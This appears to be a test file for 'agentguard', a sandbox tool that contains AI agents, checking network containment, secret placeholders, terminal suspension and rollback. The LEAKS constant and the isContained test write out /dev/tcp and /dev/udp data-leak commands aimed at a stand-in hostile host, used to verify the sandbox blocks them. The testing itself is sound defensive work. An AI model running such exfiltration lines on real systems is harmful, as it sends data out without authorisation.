// What must work on every system: install, verify, a launch in a workspace, a secret, a run, Ctrl-Z and rollback.
import { EVIL } from '../testbed/addresses.js';
import { CURL, newValue, setSecret } from '../testbed/inspection.js';
import { quote } from '../testbed/shell.js';

const op = { user: 'op' };
const LEAKS = [EVIL.v4, EVIL.v6]
  .map((to) => `echo leak >/dev/udp/${to}/7000; echo leak >/dev/tcp/${to}/7000`)
  .join('\n');

/** Allowed requests arrive, with and without the proxy variables, and nothing else does. `launch` takes a script. */
export async function isContained(t, host, launch = (script) => host.inSandbox(script)) {
  await host.asOperator(LEAKS);
  t.ok(await host.world.forbiddenPackets(), "the operator's packets arrive");
  await host.until('! ss -Htn state connected exclude time-wait | grep :7000');
  await host.world.forbiddenPackets();
  const { stdout } = await launch(`${LEAKS}
    for to in good.test evil.test; do ${CURL} -f https://$to; ${CURL} -f --noproxy '*' https://$to; done`);
  t.match(stdout, /^(hello from good\.test\n){2}$/, 'allowed requests are answered');
  t.equal(await host.world.forbiddenPackets(), 0, 'and nothing else arrives');
}

export async function verifies(t, host) {
  const { status, probes } = await host.json('agentguard verify --json', op);
  t.same([status, probes.filter((probe) => probe.status !== 'pass')], ['pass', []], 'verify passes');
  return probes.map(({ code }) => code);
}

/** Suspends a command that the launcher starts on a terminal, and resumes it, twice. */
export async function suspends(t, host, launcher) {
  const tmux = (command) => host.must(`tmux ${command}`, op);
  const sees = async (pattern, times = 1) => {
    const shown = `(($(tmux capture-pane -p | grep -cE ${quote(pattern)}) >= ${times}))`;
    await host.until(shown, op).catch(() => {});
    t.ok((await host.run(shown, op)).code === 0, `${launcher}: ${pattern}`, {
      screen: (await tmux('capture-pane -p')).trim(),
    });
  };
  await tmux('new-session -d -c ~/project -x 120 -y 50 bash --norc');
  await tmux(
    `send-keys ${quote(`${launcher} sh -c 'echo up; while read -r line; do echo "got $line"; done; exit 3'`)} Enter`,
  );
  await sees('^up');
  for (const round of [1, 2]) {
    await tmux('send-keys C-z');
    await sees('Stopped', round);
    await tmux('send-keys fg Enter');
    await host.until(`! ps -eo stat= | grep T`).catch(() => {});
    await tmux(`send-keys word${round} Enter`);
    await sees(`^got word${round}`);
  }
  await tmux('send-keys C-d');
  await host.until('! pgrep -x "sudo(-rs)?"').catch(() => {});
  await tmux(`send-keys 'echo code $?' Enter`);
  await sees('^code 3');
  await tmux('kill-server');
  await host.until('! pgrep tmux -r RSD');
}

async function stateOf(host) {
  const { files, kernel, ...rest } = await host.snapshot();
  // The operator's work, and what tmux and other services keep for themselves.
  const isOthers = (path) =>
    /^\/(home\/op|tmp\/tmux-|var\/log\/firewalld|run\/(docker|containerd|firewalld)|var\/lib\/docker)/.test(path);
  // A firewall that reloads lists its tables in another order.
  return {
    ...rest,
    kernel: kernel.split('\n').sort(),
    files: Object.fromEntries(Object.entries(files).filter(([path]) => !isOthers(path))),
  };
}

/** `more` are the system's own tests, which run while agentguard is installed. */
export function mainJob(t, host, { flags = '', more = () => {} } = {}) {
  let before;
  t.test('install and verify', async (t) => {
    await host.must('git init -q project; echo mine >project/file; chmod 600 project/file', op);
    before = await stateOf(host);
    const command = `node /opt/package/dist/cli.js install --allow good.test ${flags}`;
    t.match(await host.must(command, op), 'The boundary holds');
    t.match(`${await verifies(t, host)}`, 'view,mounts', 'with the view');
    t.match(await host.asOperator('agentguard status'), { code: 0, stdout: /healthy/, stderr: /^$/ });
    t.equal((await host.json('agentguard install --json', op)).changed, false, 'a second install changes nothing');
    await isContained(t, host);
  });

  t.test('a launch in a workspace', async (t) => {
    await host.must('agentguard workspace add project', op);
    const work =
      'sed -i s/mine/ours/ file; git add file; git -c user.name=a -c user.email=a@a.invalid commit -qm edit; exit 7';
    t.match(await host.asOperator(`cd project; sandbox-exec sh -ec ${quote(work)}`), { code: 7, stderr: /^$/ });
    t.equal(await host.must('cd project; git show HEAD:file; find . ! -user op', op), 'ours\n');
    const look = `printenv ODD; grep -E 'Sig(Ign|Blk)' /proc/self/status; umask`;
    const env = { ODD: 'a "b" $c \\d\n#e' };
    const both = ['', 'sandbox-exec -e ODD'].map((launcher) =>
      host.must(`cd project; umask 027; ${launcher} bash -c ${quote(look)}`, { ...op, env }),
    );
    t.equal(await both[1], await both[0], 'variables, signals and the umask are as outside');
    t.equal((await host.inSandbox('ls /proc/self/fd')).stdout, '0\n1\n2\n3\n', 'no descriptor of ours is left');
  });

  t.test('a secret', async (t) => {
    const value = newValue();
    await setSecret(host, 'KEY', value, '--host good.test');
    await host.world.requests();
    const { stdout } = await host.inSandbox(
      `echo $KEY; ${CURL} -o /dev/null -H "Authorization: Bearer $KEY" https://good.test`,
    );
    t.match(stdout, /^agentguard-placeholder-/);
    t.match(await host.world.requests(), [{ headers: { authorization: `Bearer ${value}` } }]);
  });

  t.test('a run', async (t) => {
    await isContained(t, host, (script) =>
      host.asOperator(`cd project; agentguard run -d good.test -- bash -c ${quote(`touch by-run; ${script}`)}`),
    );
    t.equal(await host.must('stat -c %U project/by-run; ! grep run- /etc/passwd', op), 'op\n');
  });

  t.test('Ctrl-Z', async (t) => {
    await suspends(t, host, 'sandbox-exec');
    await suspends(t, host, 'agentguard run --');
  });

  more(t);

  t.test('rollback', async (t) => {
    t.notMatch(await host.must('cat /run/agentguard/*.log'), /cannot|error/i, 'the services have had no complaint');
    t.equal((await host.asOperator('agentguard rollback --purge')).code, 0);
    t.same(await stateOf(host), before);
    await host.install(flags);
    await host.must('agentguard workspace add project; cd project; sandbox-exec touch ~/project/again', op);
    t.match(await host.asOperator('/usr/local/lib/agentguard/rollback --purge'), { code: 0 }, 'the standalone one');
    t.same(await stateOf(host), before);
  });
}
